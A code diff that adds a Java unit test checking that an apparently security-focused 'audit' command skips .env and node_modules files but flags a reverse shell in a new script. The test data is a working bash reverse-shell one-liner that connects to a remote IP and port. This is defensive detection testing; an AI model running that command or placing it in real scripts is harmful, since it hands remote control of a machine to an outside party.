@@ -45,6 +45,14 @@ class UserFilesTest extends SandboxTest {
     }
 
     @Test
+    void theAuditPassesOverThemButNotOverOtherAddedFiles() {
+        String shell = "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1";
+        project.write(A + ".env", shell).write(A + "node_modules/x/run", shell);
+        assertThat(project.skill("audit").ok().out()).doesNotContain(".env", "node_modules");
+        assertThat(project.write(A + "go.sh", shell).skill("audit").exits(1).out()).contains("reverse-shell", "go.sh");
+    }
+
+    @Test
     void removalSavesThem() {
         String backup = project.skill("remove", "a", "--json")
                 .ok()
